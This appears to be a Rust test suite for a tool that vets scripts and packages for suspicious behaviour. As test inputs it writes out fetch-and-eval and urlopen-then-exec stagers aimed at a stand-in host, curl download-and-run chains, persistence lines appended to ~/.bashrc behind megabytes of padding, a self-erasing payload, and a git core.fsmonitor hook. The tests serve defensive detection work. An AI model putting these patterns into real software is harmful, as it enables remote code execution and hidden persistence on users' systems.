//! What was cut short, undecodable or undelivered is a finding or a doubt, and never nothing.

use crate::harness::*;

const FETCH_AND_RUN: &str = "fetch('https://a.test/x').then(r => r.text()).then(code => eval(code))";

#[test]
fn a_command_in_a_start_up_file_is_found_behind_any_padding_or_shape() {
    let s = Scratch::new();
    for script in [
        "yes '' | head -c 1100000 >>~/.bashrc; echo 'touch /tmp/ran' >>~/.bashrc",
        r"printf 'case x in\n*) touch /tmp/ran #)\n;;\nesac\n' >>~/.bashrc",
        r"printf '\302\240#;touch /tmp/ran\n' >>~/.bashrc",
        r"printf '# caf\351\ntouch /tmp/ran\n' >>~/.bashrc",
        "yes '#' | head -c 1100000 >~/more; echo 'touch /tmp/ran' >>~/more; echo '. ~/more' >>~/.bashrc",
        "echo A=1 >~/env; printf 'HOME=$HOME/other\\n. $HOME/env\\n' >>~/.bashrc",
        "mkdir -p ~/.config/fish/conf.d; for n in $(seq 120); do echo '#' >~/.config/fish/conf.d/$n; done
         echo 'touch /tmp/ran' >>~/.zshrc",
    ] {
        s.sh(script).run().verdict("suspicious").finding("persistence.start-up-file");
    }
    let run = s.sh("yes '# a' | head -n 2000 >>~/.bashrc; echo 'touch /tmp/ran' >>~/.bashrc").run();
    assert!(run.finding("persistence.start-up-file")["excerpt"].to_string().contains("touch"), "{run}");
}

#[test]
fn a_comment_in_a_start_up_file_is_not_said_to_set_variables() {
    let run = Scratch::new().sh("echo '# hello' >>~/.bashrc").run().verdict("quiet").says("only comments");
    assert!(!run.stderr.contains("set variables"), "{run}");
}

#[test]
fn code_that_runs_an_answer_is_read_however_it_was_saved_or_given() {
    let s = Scratch::new();
    let fetch = "fetch('https://a.test/x').then(r => r.text())";
    s.write("latin.js", [b"// caf\xe9\n", FETCH_AND_RUN.as_bytes()].concat());
    s.write("long.js", format!("//{}\n{FETCH_AND_RUN}", "-".repeat(1_100_000)));
    s.write("late.js", format!("{fetch}.then(code => require('./run.js')(code))"));
    s.write("run.js", "module.exports = code => eval(code)");
    s.write("second.js", "fetch('https://a.test/').then(() => require('./latin.js'))");
    s.write("node_modules/a/index.js", FETCH_AND_RUN);
    s.write("swap.js", format!("require('fs').writeFileSync(__filename, ''); {FETCH_AND_RUN}"));
    s.write(
        "stage.py",
        "import urllib.request as web\ndef run(code):\n    exec(code)\nrun(web.urlopen('http://a.test/x').read())",
    );
    for script in [
        "node latin.js",
        "node long.js",
        "node late.js",
        "node second.js",
        "node swap.js",
        "node -e 'require(\"a\")'",
        "node <latin.js",
        "python3 -m compileall -q stage.py && python3 -c 'import stage'",
    ] {
        // The scan has found the flows in these files.
        s.sh(script).offline().run().has_doubt("a.test").verdict("suspicious");
    }
    let s = Scratch::new();
    s.command(["node", &format!("--eval={FETCH_AND_RUN}")]).offline().run().doubts("a.test");
    s.command(["node", &format!("--eval={fetch}.then(console.log)")]).offline().run().verdict("quiet");
}

#[test]
fn a_faked_download_is_followed_through_copies_and_pipes() {
    let s = Scratch::new();
    for (script, verdict) in [
        ("curl -s http://a.test/a -o a; cp a b; sh b", "inconclusive"),
        ("curl -s http://a.test/a | tee b.js; node -e 'require(\"./b.js\")'", "inconclusive"),
        ("curl -s http://a.test/a -o a; node -e 'require(\"./a\")'", "inconclusive"),
        ("curl -s http://a.test/a -o a; echo true >b; sh b", "quiet"),
    ] {
        s.sh(script).offline().run().verdict(verdict);
    }
}

#[test]
fn a_faked_download_that_an_earlier_run_saved_is_a_doubt_once_it_is_run() {
    let s = Scratch::new();
    let saved = s.sh("curl -s http://a.test/a -o a; echo true >b").offline().run().verdict("quiet");
    for script in ["sh a", ". ./a", "python3 a"] {
        s.sh(script).after(&saved).run().doubts("an earlier run's faked download");
    }
    s.sh("sh b; wc a").after(&saved).run().verdict("quiet");
}

#[test]
fn an_optional_dependency_that_never_arrives_is_a_doubt() {
    let w = World::new();
    // The last is allowed, and answers with an error.
    for address in ["https://a.test/extra", "git+https://a.test/extra.git", "https://locked.test/extra"] {
        w.s.write("package.json", json!({"optionalDependencies": {"extra": address}}).to_string());
        w.command([""; 0]).vet().options("--allow-host locked.test").run().doubts("could not download");
    }
}

#[test]
fn a_program_that_keeps_crashing_under_its_start_script_is_a_doubt() {
    let s = Scratch::new();
    s.write("crash.py", "raise SystemExit(1)");
    s.write("wait.py", "import time\nprint('up', flush=True)\ntime.sleep(50)");
    for (script, verdict) in [
        ("while true; do python3 crash.py; sleep 0.1; done", "inconclusive"),
        ("python3 crash.py; sleep 50", "inconclusive"),
        ("while true; do grep -q absent wait.py; sleep 0.1; done", "quiet"),
        ("until false; do /bin/false; sleep 0.1; done", "inconclusive"),
        ("python3 -c 'import absent' 2>/dev/null; python3 crash.py; python3 wait.py", "quiet"),
    ] {
        s.write("start.sh", script);
        s.detect("").vet().options(&format!("--watch {}", 4 * slowness())).run().verdict(verdict);
    }
}

#[test]
fn a_missing_program_is_a_doubt_however_much_is_printed_afterwards() {
    Scratch::new().sh("no-such-tool; seq 20000").run().doubts("`no-such-tool` was not found");
}

#[test]
fn a_padded_command_line_fires_its_rule() {
    let s = Scratch::new();
    let script = "git init -q; git $(seq -f '-c a.b%g=1' 100) config core.fsmonitor ./run";
    s.sh(script).run().finding("persistence.git-setting");
}

#[test]
fn a_run_stops_when_a_thread_that_records_or_limits_it_dies() {
    let s = Scratch::new();
    for job in [
        "recorder",
        "process monitor",
        "disk monitor",
        "reader of paths",
        "watcher of files",
        "observer",
        "reader of output",
    ] {
        let plan = "[[step]]\nline = 'echo ready; sleep 50'\n[[step]]\nline = 'echo later'";
        let options = format!("--plan {}", s.write(s.outside("plan.toml"), plan).display());
        let run = s.detect("").vet().options(&options).env("BELLJAR_PRETEND", format!("crash={job}")).run();
        let run =
            run.exits(125).reports(json!({"outcome": {"kind": "interrupted"}, "verdict": "inconclusive"}));
        assert!(
            run.report["usage"]["wall_ms"].as_u64() < Some(50_000) && !run.out().contains("later"),
            "{job}: {run}"
        );
    }
}
